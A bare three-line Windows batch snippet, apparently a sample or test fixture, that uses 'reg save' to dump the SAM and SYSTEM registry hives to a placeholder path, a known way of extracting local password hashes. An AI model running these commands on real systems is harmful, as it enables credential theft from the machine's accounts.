set OUT=Q:\nowhere
reg save HKLM\sam %OUT%\s1
reg save hklm\SYSTEM %OUT%\s2
